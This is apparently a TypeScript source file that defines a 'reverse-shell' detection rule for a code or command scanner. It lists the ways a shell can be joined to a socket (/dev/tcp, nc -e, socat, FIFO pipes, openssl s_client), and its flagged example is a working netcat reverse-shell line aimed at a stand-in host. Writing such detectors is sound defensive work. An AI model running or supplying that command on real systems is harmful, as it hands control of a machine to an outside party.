import { originsOf, show } from "../../../language/mod.ts";
import { isFromSocket, isShellSession } from "../../models/programs/mod.ts";
import { example } from "./_examples.ts";
import { flow, plain } from "./_traces.ts";
import { holesInCode } from "./_uncontrolled.ts";
import type { Rule } from "./rule.ts";

export const reverseShell: Rule = {
  id: "reverse-shell",
  severity: "high",
  summary: "A shell is wired to a socket.",
  explanation:
    "Whoever is at the other end types commands on this machine. It counts however the two are joined: `/dev/tcp`, " +
    "`nc -e`, `socat exec:`, a pipe or a FIFO through `nc`, `telnet` or `openssl s_client`, or inline code that opens " +
    "a socket and starts a shell. Listening counts as much as connecting. Probing a port is no finding.",
  fix: "remove it; for remote access use ssh, which authenticates and logs",
  flagged: example("nc -e /bin/sh relay.example 4000"),
  safe: example("nc -z relay.example 4000"),
  judgeFact: {
    conduct: (fact) => (fact.conduct === "serves-shell" ? plain(fact.what) : undefined),
    start: (fact) => flow(originsOf(fact.argv[0] ?? "").find(isFromSocket), "is run as commands"),
    code(fact) {
      const origins = holesInCode(fact).flatMap((hole) => hole.origins);
      return flow(origins.find(isFromSocket), `is run as commands by ${fact.runner}`);
    },
    send: (fact) => flow(originsOf(fact.data).find(isShellSession), `answers to ${show(fact.to)}`),
  },
};
